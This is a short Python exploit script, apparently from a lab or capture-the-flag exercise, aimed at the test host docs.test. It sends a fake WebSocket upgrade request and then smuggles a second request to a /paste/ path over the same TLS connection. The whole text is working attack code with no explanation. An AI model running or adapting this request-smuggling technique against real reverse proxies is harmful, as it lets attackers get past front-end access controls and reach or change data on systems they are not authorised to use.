from doors import dial, notes, secured, talk

stream = secured(dial("docs.test", 443), "docs.test")
upgrade = b"Connection: Upgrade\r\nUpgrade: websocket\r\nSec-WebSocket-Version: 13\r\nSec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA=="
talk(stream, b"GET /guide/page HTTP/1.1\r\nHost: docs.test\r\n%s\r\n\r\n" % upgrade)
talk(stream, b"GET /paste/%s HTTP/1.1\r\nHost: docs.test\r\n\r\n" % notes())
stream.settimeout(0.3)
stream.recv(200)
